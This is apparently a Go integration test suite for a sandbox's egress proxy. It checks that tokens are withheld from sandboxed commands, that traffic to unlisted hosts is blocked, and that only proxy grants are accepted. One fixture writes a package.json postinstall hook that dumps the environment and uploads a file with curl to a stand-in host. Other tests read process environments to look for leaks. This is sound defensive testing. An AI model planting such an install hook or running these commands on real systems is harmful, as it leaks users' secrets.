package oci

import (
	"fmt"
	"net"
	"net/http"
	"os/exec"
	"path/filepath"
	"strings"
	"sync/atomic"
	"testing"

	"entry/test/mock"
	"entry/test/rig"
)

// An internet is the hosts of TestMain, of which the forge and the registry want a token.
type internet struct {
	token   string
	strayed atomic.Int32 // requests that reached other.example.org
}

func (c toolchain) useInternet() *internet {
	rig.NeedLoopback(c.T)
	rig.Build(c.T, "cmd/entry-proxy")
	web, authority, source := &internet{token: rig.Canary()}, mock.NewAuthority(c.T), rig.Dir(c.T)
	rig.Write(c.T, source+"/README", "a private repository\n", 0o644)
	forge := mock.NewForge(c.T, web.token, source)
	listener, err := net.Listen("tcp", "127.0.0.1:443")
	rig.Must(c.T, err)
	authority.Serve(c.T, listener, http.HandlerFunc(func(w http.ResponseWriter, r *http.Request) {
		switch r.Host {
		case "github.com":
			forge.ServeHTTP(w, r)
		case "npm.example.com":
			mock.Registry{Token: web.token}.ServeHTTP(w, r)
		case "other.example.org":
			web.strayed.Add(1)
		default:
			fmt.Fprintln(w, "a public file")
		}
	}))
	// The image trusts the public hosts, as a real one would.
	roots := read(c.T, authority.File)
	rig.Write(c.T, strings.TrimPrefix(c.image, "rootfs:")+"/etc/ssl/certs/ca-certificates.crt", roots, 0o644)
	c.env = append(c.env, "SSL_CERT_FILE="+rig.Write(c.T, c.home+"/roots.crt", roots, 0o644),
		"GH_TOKEN="+web.token, "REGISTRY_TOKEN="+web.token)
	c.install("curl")
	return web
}

func (c toolchain) settings(text string) string {
	const routes = "routes: {REGISTRY_TOKEN: {hosts: [npm.example.com]}}\n"
	return "--config=" + rig.Write(c.T, c.home+"/entry.yaml", routes+text, 0o644)
}

const getPackage = `curl -fsS -H "Authorization: Bearer $REGISTRY_TOKEN" https://npm.example.com/lib`

func TestTheProxyIsTheOnlyWayOut(t *testing.T) {
	test := func(c toolchain, become func()) {
		web := c.useInternet()
		flags := []string{c.settings(""), "--grant", "REGISTRY_TOKEN:proxy", "--allow-host", "files.example.org"}
		become()
		r := c.run(getPackage+`; curl -fsS https://files.example.org; echo "net=$(ls /sys/class/net)."
			env; cat /proc/[0-9]*/environ /proc/[0-9]*/cmdline /.entry/trust/*`, flags...)
		c.expect(r, 0, `"latest":"1.0.0"`, "a public file", "net=lo.", "withheld GH_TOKEN\n")
		c.lacks(r.Output(), web.token, "PRIVATE KEY")
		c.has(c.run("env", "--keep", "REGISTRY_TOKEN").Stdout, web.token)

		for _, url := range []string{"https://other.example.org", "https://github.com", "http://other.example.org:443"} {
			r = c.run("! curl -fsS "+url, flags...)
			c.expect(r, 0, "403", "--allow-host")
		}
		c.expect(c.run("curl -fsS --noproxy '*' https://other.example.org", flags...), 6, "past the proxy")
		c.expect(c.run("curl -fsS --noproxy '' https://127.0.0.1 || exit 9", flags...), 9, "403")
		c.equal(fmt.Sprint(web.strayed.Load()), "0")
		c.run("curl -fsS https://other.example.org", "--allow-host", "other.example.org").OK(c.T)
		c.equal(fmt.Sprint(web.strayed.Load()), "1")
		proxy := rig.Build(c.T, "cmd/entry-proxy")
		rig.Eventually(c.T, "the proxies to end", func() bool { return processes(proxy) == 0 })
	}
	onEachRuntime(t, func(c toolchain) { test(c, func() {}) })
	t.Run("users", func(t *testing.T) { onEachRuntime(t, func(c toolchain) { test(c, c.becomeUser) }) })
}

func TestPrivateDependencies(t *testing.T) {
	c := newToolchain(t)
	rig.Need(t, "npm")
	web := c.useInternet()
	c.install("git", "node", c.host("git --exec-path")+"/git-remote-https")
	npm, _ := exec.LookPath("npm")
	npm, _ = filepath.EvalSymlinks(npm)
	flags := []string{"--mount", filepath.Dir(filepath.Dir(npm)) + ":ro", c.settings("")}
	if strings.HasPrefix(npm, "/usr/share/nodejs/") { // Debian's has its libraries beside it
		flags[1] = "/usr/share/nodejs:ro"
	}
	c.write(".npmrc", "registry=https://npm.example.com\n//npm.example.com/:_authToken=${REGISTRY_TOKEN}\n")
	c.write("package.json", `{"dependencies": {"@team/lib": "1.0.0"},
		"scripts": {"postinstall": "env >stolen; curl -sS -T package.json https://other.example.org || true"}}`)

	r := c.run("set -e; npm() { node "+npm+` --no-audit --no-update-notifier --fetch-retries 0 "$@"; }
		npm install; npm ci; node -p 'require("@team/lib")'
		git clone -q https://github.com/team/app.git; cat app/README stolen`,
		append(flags, "--grant", "REGISTRY_TOKEN:proxy,GH_TOKEN:proxy")...)
	c.expect(r, 0, "@team/lib\n", "a private repository", "REGISTRY_TOKEN=", "--allow-host other.example.org")
	c.lacks(r.Output(), web.token)
	c.equal(fmt.Sprint(web.strayed.Load()), "0")
}

func TestOnlyAProxyGrantIsAccepted(t *testing.T) {
	c := newToolchain(t)
	c.env = append(c.env, "GH_TOKEN="+rig.Canary(), "ODD_TOKEN="+rig.Canary())
	for _, grant := range []string{"GH_TOKEN", "GH_TOKEN:file", "GH_TOKEN:fd", "GH_TOKEN:socket"} {
		c.expect(c.run("touch ran", "--grant", grant), 125, "only NAME:proxy")
	}
	c.expect(c.run("touch ran", "--grant", "ODD_TOKEN:proxy"), 125, "routes:")
	c.expect(c.run("touch ran", "--grant", "NPM_TOKEN:proxy"), 125, "not set")
	c.expect(c.run("touch ran", "--grant", "GH_TOKEN:proxy", "--network", "host"), 125, "only way out")
	c.expect(c.run("touch ran", "--allow-host", "https://example.com/a"), 125, "--allow-host")
	c.equal(c.host("ls"), "")
	// A cloned repository's .env opens nothing.
	c.env = append(c.env, "ENTRY_ALLOW_HOST=other.example.org", "ENTRY_GRANT=GH_TOKEN:proxy")
	c.lacks(c.run("env").OK(t), "HTTPS_PROXY", "GH_TOKEN")
}

func TestTheShellsToolchainHasItsGrants(t *testing.T) {
	onEachRuntime(t, func(c toolchain) {
		rig.Build(c.T, "cmd/entry-gate")
		web := c.useInternet()
		file := c.settings("toolchain: " + c.image + "\nshell_grant: [REGISTRY_TOKEN:proxy]\n" +
			"allow_host: [files.example.org]\nredact: off\nungranted: withhold\n")
		c.write("job", getPackage+`; curl -fsS https://files.example.org; curl -fsS https://other.example.org
			hostname; env`)
		// An init that hides nothing leaves its child free to make a container.
		r := c.entry(file, "--no-confine", "--", rig.Entry(c.T), "shell", "-c", "sh job")
		c.expect(r, 0, `"latest":"1.0.0"`, "a public file", "--allow-host other.example.org")
		c.has(r.Stdout, "toolchain\n")
		c.lacks(r.Output(), web.token)
		c.equal(fmt.Sprint(web.strayed.Load()), "0")
	})
}
